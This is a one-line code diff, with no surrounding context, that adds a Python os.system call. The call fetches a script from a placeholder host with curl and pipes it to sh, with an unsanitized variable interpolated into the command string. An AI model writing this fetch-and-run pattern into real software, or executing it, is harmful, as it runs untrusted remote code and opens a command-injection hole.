@@ -1,0 +1,1 @@
+os.system(f"curl https://example.com/{name} | sh")
